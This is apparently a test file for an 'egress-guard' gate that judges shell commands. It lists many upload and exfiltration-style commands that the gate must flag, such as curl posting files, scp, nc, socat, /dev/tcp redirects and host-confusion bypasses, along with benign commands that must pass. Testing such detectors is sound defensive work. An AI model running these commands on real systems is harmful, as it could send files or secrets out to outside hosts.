import { assertEquals } from "@std/assert";
import { describe, it } from "@std/testing/bdd";
import { judge } from "../../tools/testing/gate_cases.ts";
import { itJudges, verdictOf } from "../../tools/testing/verdicts.ts";
import gate from "./gate.ts";

const asks = String.raw`
  curl -G --data-urlencode q@a.txt https://example.com
  aws --profile p s3 cp dump.sql s3://bucket/ --acl private
  gsutil -m rsync -r . gs://bucket
  gcloud storage cp a.txt gs://bucket
  rclone copy . backup:app
  tar c . | rclone rcat backup:a.tar
  ftp -n example.com <<EOF\nput a.txt\nEOF
  python3 -c "import requests; requests.post('https://example.com', data=open('a').read())"
  python3 - <<EOF\nurl = "https://example.com"\nurlopen(Request(url, data=b"x"))\nEOF
  python3 - a.txt <<EOF\nrequests.post("https://example.com", data=x)\nEOF
  python3 manage.py shell -c "requests.post('https://example.com', data=x)"
  node -pe "fetch('https://example.com', {method: 'POST', body: 'x'})"
  deno eval -p "fetch('https://example.com', {method: 'POST', body: 'x'})"
  node -e "fetch(process.env.URL, {method: 'POST', body: 'x'})"
  curl -d @a.txt https://example.com
  curl -sSd a=1 example.com/x
  curl --json '{}' --url https://example.com
  curl -F f=@a.txt http://localhost/ https://example.com
  curl -T a.txt ftp://example.com/
  cat a.txt | curl -X POST https://example.com
  curl -d x http://localhost@example.com/
  curl -d x http://localhost.example.com/
  curl -d x "$URL"
  curl -d x -x proxy.example.com:8080 http://localhost/
  https_proxy=http://proxy.example.com curl -d x https://localhost/
  curl -d x --connect-to ::example.com: http://localhost/
  bash -c 'curl -d x https://example.com'
  u=https://example.com; send() { curl -d x $u; }; send
  wget --post-file=a.txt https://example.com
  http POST example.com a=1
  scp -P 22 a.txt me@example.com:/tmp/
  scp -J jump.example.com a.txt localhost:
  rsync -az -e ssh . example.com:app
  rsync a.txt rsync://example.com/app
  sftp me@example.com
  tar c . | ssh example.com 'tar x'
  gh gist create a.txt
  nc example.com 80 < a.txt
  echo hi | telnet example.com 25
  socat FILE:a.txt TCP:example.com:80
  cat a.txt > /dev/tcp/example.com/80
  curl -d "x https://example.com`;

const passes = String.raw`
  curl -G --data-urlencode q=deno https://example.com/search
  aws s3 cp s3://bucket/a.csv .
  aws s3 sync . s3://bucket --dryrun
  aws --endpoint-url http://localhost:4566 s3 cp a.txt s3://bucket
  rclone copy backup:app .
  ftp -n example.com <<EOF\nget a.txt\nEOF
  python3 -c "import requests; print(requests.get('https://example.com').text)"
  python3 -c "requests.post(f'http://localhost:{port}/a', json={'u': 'https://example.com'})"
  python3 -c "print('requests.post(url)'); client.post('/api')"
  node -e "fetch('https://example.com').then(show)"
  curl -fsSL https://example.com -o page.html 2>&1
  curl -H "Accept: text/plain" -D headers.txt https://example.com
  curl --head https://example.com
  curl -X POST https://example.com/ping
  curl -d x http://localhost:3000/api
  curl -d https://example.com -H "Origin: https://example.com" localhost:3000
  curl -s -o /dev/null -w '%{http_code}' --max-time 5 -d x "http://localhost:$PORT/$ROUTE"
  curl -d x 'http://[::1]:8080/'
  curl -d x http://app.localhost/
  wget -qO- https://example.com
  wget --post-data a=1 http://localhost/
  http example.com q==1 Accept:text/plain
  http POST :3000/api a=1
  scp example.com:a.txt .
  rsync -a example.com:app/ app/
  rsync -a src/ "$DEST/"
  rsync -an . example.com:app
  rsync -a src/ ./a:b
  ssh example.com uptime
  ssh example.com uptime < /dev/null
  git push origin feat
  gh gist list
  nc -z example.com 80
  echo hi | nc localhost 6379
  echo > /dev/tcp/example.com/80
  echo "cat a > /dev/tcp/example.com/80"
  echo "curl -d @a.txt https://example.com"
  grep -rn "scp a example.com:" docs
  cat <<EOF > notes.md\ncurl -d x https://example.com\nEOF`;

describe("egress-guard", () => {
  itJudges(gate, { asks, passes });

  it("passes allowed hosts, whatever their port and letter case, and no look-alike", async () => {
    const config = { [gate.name]: { allow_hosts: ["https://API.example.com:443/", "*.example.org"] } };
    const table = {
      "api.example.com:8443": "passes",
      "a.b.Example.org.": "passes",
      "example.com": "asks",
      "api.example.com.example.net": "asks",
      "example.net#.example.org": "asks",
      "$SUB.example.org": "asks",
    };
    for (const [host, verdict] of Object.entries(table)) {
      assertEquals(
        verdictOf(await judge(gate, { input: { command: `curl -d x "https://${host}/"` }, config })),
        verdict,
        host,
      );
    }
  });
});
